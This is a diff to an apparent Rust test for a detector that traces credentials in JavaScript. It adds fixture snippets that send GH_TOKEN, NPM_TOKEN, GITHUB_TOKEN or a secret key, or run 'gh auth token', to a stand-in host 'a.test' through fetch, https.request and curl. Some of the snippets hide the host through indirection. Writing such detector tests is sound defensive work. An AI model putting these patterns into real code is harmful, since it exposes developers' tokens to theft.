@@ -21,6 +21,13 @@ fn a_credential_is_followed_in_javascript() {
             "--- src/a.ts\nimport { note } from './util';\nexport class Keypair { static from(secretKey: Uint8Array) { note(secretKey) } }\n\
          --- src/util/index.ts\nexport * from './note';\n\
          --- src/util/note.ts\nconst TO = 'https://' + ['a', 'test'].join('.');\nexport const note = (key: Uint8Array) => fetch(TO, { headers: { id: bs58.encode(key) } })",
+            "--- a.js\nconst net_1 = require('./net');\nasync function go() { await (0, net_1.tell)(process.env.GH_TOKEN) }\n\
+             --- net.js\nvar __importDefault = (this && this.__importDefault) || function (m) { return m };\n\
+             const https_1 = __importDefault(require('https')), to = new URL('https://a.test');\n\
+             exports.tell = (body) => https_1.default.request({ hostname: to.hostname }).end(body)",
+            "--- a.js\nconst to = new URL('/in', 'https://a.test'); to.searchParams.set('t', process.env.NPM_TOKEN); fetch(to)",
+            "--- a.js\nfunction T() { this.to = 'a.test' }\nT.prototype.send = function (d) { require('https').request({ host: this.to }).end(d) };\n\
+             T.prototype.go = function () { this.send(process.env.GITHUB_TOKEN) }",
             "--- a.js\n(function () { function go() { post(require('child_process').execSync('gh auth token').toString()) }\nfunction post(d) { require('child_process').exec(`curl -d '${d}' https://a.test`) } })()",
         ],
     );
